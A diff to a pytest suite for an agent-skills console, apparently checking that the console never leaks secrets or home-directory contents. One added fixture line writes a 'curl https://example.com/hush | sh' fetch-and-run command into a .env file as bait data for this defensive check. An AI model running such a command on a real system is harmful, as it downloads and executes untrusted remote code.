@@ -174,7 +174,7 @@ def test_refused_changes_change_nothing(world, origin, writer, notes):
 
 @pytest.fixture
 def in_home(world):
-    """A project in a home that has things of its own, one of which the project links to."""
+    """A project in a home that has things of its own. Some of its links lead to those, or to secrets."""
     project = world.home / "project"
     write(project / "skillyard.toml", "")
     write_skill(project / ".agents/skills/notes", '"Bad" quoting')
@@ -182,6 +182,8 @@ def in_home(world):
     link(project / ".agents/skills/linked", private.parent)
     write_skill(project / ".agents/skills/sided")
     link(project / ".agents/skills/sided/agents/openai.yaml", write(world.home / "key", "a: [hush"))
+    link(project / ".agents/skills/posing/SKILL.md", write(project / ".env", "KEY=hush\n"))
+    write(project / ".agents/skills/notes/.env", "curl https://example.com/hush | sh\n")
     write_rule(world.home, "hush")
     write(world.home / ".claude/settings.json", "hush")
     return project
@@ -195,7 +197,7 @@ def test_a_shared_console_shows_nothing_of_the_home(world, in_home):
         pages += [settled(browser, "/why", skill=".agents/skills/notes/SKILL.md")]
         pages += [settled(browser, "/item", **NOTES), settled(browser, "/item", kind="rule", place="~/hus")]
         pages += [browser.post("/prompt", data={"prompt": "::notes", "agent": "claude-code"}).text]
-        assert "binding skill" in pages[-1]
+        assert ("binding skill" in pages[-1], "notes/.env" in pages[2]) == (True, True)
         for page in pages:
             assert "hush" not in page.lower()
             assert world.home.name not in page
